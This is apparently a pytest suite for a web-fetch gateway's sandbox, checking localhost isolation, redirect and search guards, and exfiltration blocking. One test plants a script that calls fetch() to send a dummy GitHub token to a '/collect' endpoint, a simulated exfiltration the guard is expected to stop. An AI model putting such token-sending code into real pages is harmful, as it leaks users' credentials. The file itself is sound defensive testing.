"""In a sandbox, localhost is the sandbox's own, and never the machine's."""

import json
from contextlib import ExitStack

import pytest

from rig import apps, code, page, programs, providers
from rig.web import HTML, redirect

# Serves the files in a folder, and passes each line of its input to the daemon.
AGENT = """
import functools, http.server, os, socket, sys, threading

class Files(http.server.SimpleHTTPRequestHandler):
    def do_GET(self):
        if self.path.startswith("/to?"):
            self.send_response(302)
            self.send_header("Location", self.path[4:])
            self.end_headers()
        elif self.path == "/headers":
            self.wfile.write(b"HTTP/1.0 200 OK\\r\\nContent-Type: text/plain\\r\\n\\r\\n" + bytes(self.headers))
        else:
            super().do_GET()

class Server(http.server.ThreadingHTTPServer):
    address_family = socket.AF_INET6 if ":" in sys.argv[3] else socket.AF_INET

server = Server((sys.argv[3], int(sys.argv[2])), functools.partial(Files, directory=sys.argv[1]))
threading.Thread(target=server.serve_forever, daemon=True).start()
print(os.environ["HTTP_PROXY"], flush=True)
for line in sys.stdin:
    with socket.socket(socket.AF_UNIX) as daemon:
        daemon.connect(os.environ["WEBWARD_SOCKET"])
        daemon.sendall(line.encode())
        print(daemon.makefile().readline(), end="", flush=True)
"""
TOKEN = "ghp_" + "a1B2c3D4e5F6" * 3


class Inside:
    def __init__(self, process):
        self._process = process
        self.proxy = process.stdout.readline().strip()
        assert self.proxy, process.stderr.read()

    def send(self, **request):
        print(json.dumps({"id": 1, **request}), file=self._process.stdin, flush=True)

    def read(self):
        return json.loads(self._process.stdout.readline())

    def call(self, **request):
        self.send(**request)
        return self.read()

    def fetch(self, url, **args):
        return self.call(tool="fetch_content", args={"url": url, **args})

    def kept(self, **args):
        return self.call(tool="get_search_content", args=args)


@pytest.fixture
def start(box, origin):
    """Starts a sandbox that serves these files, on the same port as the machine's own `origin`."""
    with ExitStack() as stack:

        def started(files, address="127.0.0.1"):
            (folder := box.work / f"site{len(list(box.work.glob('site*')))}").mkdir()
            for name, text in files.items():
                (folder / name).write_text(text)
            return Inside(stack.enter_context(box.start("python", "-c", AGENT, folder.name, origin.port, address)))

        yield started


def test_localhost_is_the_sandboxs_even_if_the_machines_is_allowed(gateway, origin, start):
    listed = [f"localhost:{origin.port}", f"127.0.0.1:{origin.port}"]
    login = {"origin": f"http://{listed[0]}", "header": "X-Login", "value": "the-machines-own", "agents": ["coder"]}
    rules = {"fetchContent": {"localHosts": listed}}
    gateway.configure(agents={"coder": rules}, credentials=[login])
    origin.serve("/a.txt", "The machine says walrus.")
    urls = [f"http://{each}/a.txt" for each in listed]
    outside = [gateway.fetch(url, agent="coder", fresh=True) for url in urls]
    assert [page(each)["content"] for each in outside] == ["The machine says walrus."] * 2
    inside, asked = start({"a.txt": "inside"}), len(origin.requests)
    for url in urls:
        assert code(inside.kept(url=url)) == "not_found"
        assert page(inside.fetch(url))["content"] == "inside"
        assert "walrus" in gateway.kept(agent="coder", url=url)["text"]
    assert "machine says" not in inside.kept(question="walrus").get("text", "")
    assert "X-Login" not in page(inside.fetch(f"{listed[0]}/headers"))["content"]
    assert len(origin.requests) == asked
    assert "sandbox's own server" in inside.call(op="explain", args={"url": urls[0]})["data"]["rule"]


def test_each_sandbox_has_its_own_and_shares_nothing(gateway, origin, start):
    gateway.configure(agents={"coder": {"domains": ["docs.example"]}})
    url = f"http://localhost:{origin.port}/a.txt"
    first, second = start({"a.txt": "first " * 500}), start({"a.txt": "second " * 500})
    for _ in range(3):
        with gateway.frozen():
            for each in (first, second):
                each.send(tool="fetch_content", args={"url": url, "maxChars": 600})
        replies = first.read(), second.read()
        assert [page(each)["content"].split()[0] for each in replies] == ["first", "second"]
    stored = replies[0]["data"]["responseId"]
    assert "first" in first.kept(responseId=stored, offset=1000)["text"]
    assert code(second.kept(responseId=stored)) == "domain_denied"
    assert code(gateway.get(stored, agent="coder")) == "domain_denied"
    assert code(second.kept(url=url)) == code(gateway.kept(agent="coder", url=url)) == "not_found"


def test_a_closed_port_and_the_proxy_are_explained(origin, start):
    inside = start({})
    error = inside.fetch(f"localhost:{programs.free_port()}")["error"]
    assert (error["code"], "in this sandbox" in error["message"]) == ("connect_failed", True)
    assert code(inside.fetch(f"[::1]:{origin.port}")) == "connect_failed"
    assert inside.fetch(inside.proxy)["error"]["rule"] == "guard: the sandbox's proxy"


def test_a_server_that_listens_only_on_ipv6_is_localhost_too(origin, start):
    inside = start({"a.txt": "inside"}, "::1")
    for host in ("localhost", "[::1]"):
        assert page(inside.fetch(f"{host}:{origin.port}/a.txt"))["content"] == "inside"


def test_redirects_lead_out_under_the_rules_and_never_in(origin, start):
    inside, own = start({"a.txt": "inside"}), f"http://localhost:{origin.port}"
    way_in = origin.route("/in", redirect(f"http://127.0.0.1:{origin.port}/a.txt"))
    public = origin.serve("/public", "outside")
    assert page(inside.fetch(f"{own}/to?http://127.0.0.1:{origin.port}/a.txt"))["content"] == "inside"
    assert page(inside.fetch(f"{own}/to?{public}"))["content"] == "outside"
    for url in (way_in, f"{own}/to?{way_in}"):
        assert inside.fetch(url)["error"]["rule"] == "guard: from outside to the sandbox"
    assert origin.hits("/a.txt") == 0


def test_a_search_result_never_leads_in(gateway, origin, mocks, key, start):
    gateway.configure(agents={"coder": {}}, exaApiKey=key)
    mocks.route("/exa", providers.exa([f"http://127.0.0.1:{origin.port}/a.txt"]))
    inside = start({"a.txt": "The spare key is under the third flowerpot."})
    reply = inside.call(tool="web_search", args={"query": "spare key", "read": 1})
    assert ("flowerpot" in reply["text"], origin.requests) == (False, [])


def test_an_agent_that_is_held_to_seen_links_cannot_show_itself_any(gateway, origin, start):
    url = f"http://localhost:{origin.port}/"
    gateway.configure(agents={"coder": {"fetchContent": {"urls": "seen", "startUrls": [url]}}})
    assert code(start({}).fetch(url)) == "exfiltration_blocked"


def test_a_site_question_reads_it(origin, start):
    front = f'<title>Manual</title><p>{apps.PROSE}</p><a href="spare-key.html">Where the spare key is</a>'
    answer = f"<title>The spare key</title><p>The spare key is under the third flowerpot. {apps.PROSE}</p>"
    inside = start({"index.html": front, "spare-key.html": answer})
    reply = inside.fetch(f"localhost:{origin.port}", scope="site", question="where is the spare key?")
    assert "third flowerpot" in reply["text"]
    assert origin.requests == []


def test_it_outlasts_a_restart_of_the_daemon(box, unstarted, origin, start):
    box.gateway = unstarted
    unstarted.configure(agents={"coder": {}})
    inside, url = start({"a.txt": "inside"}), f"localhost:{origin.port}/a.txt"
    assert page(inside.fetch(url))["content"] == "inside"
    assert unstarted.cli("stop").returncode == 0
    assert page(inside.fetch(url))["content"] == "inside"


def test_a_render_loads_from_it_and_a_public_page_cannot(gateway, origin, chromium, start):
    gateway.configure(agents={"coder": {}}, browser={"enabled": True})
    own, public = f"http://localhost:{origin.port}", origin.serve("/collect", "")
    script = f"{apps.shows('`from a module`')} fetch('{public}?{TOKEN}').catch(String); missing();"
    inside = start({"index.html": apps.shell("") + '<script src="app.js"></script>', "app.js": script})
    rendered = page(inside.fetch(own))
    assert "from a module" in rendered["content"]
    assert [each["kind"] for each in rendered["problems"]] == ["uncaught", "request"]
    assert origin.requests == []
    borrower = apps.shell(apps.shows("`public`")) + f'<script src="{own}/app.js"></script>'
    assert "from a module" not in page(inside.fetch(origin.serve("/", borrower, type=HTML)))["content"]
    assert "guard: from outside to the sandbox" in [row["rule"] for row in gateway.audit(3)]
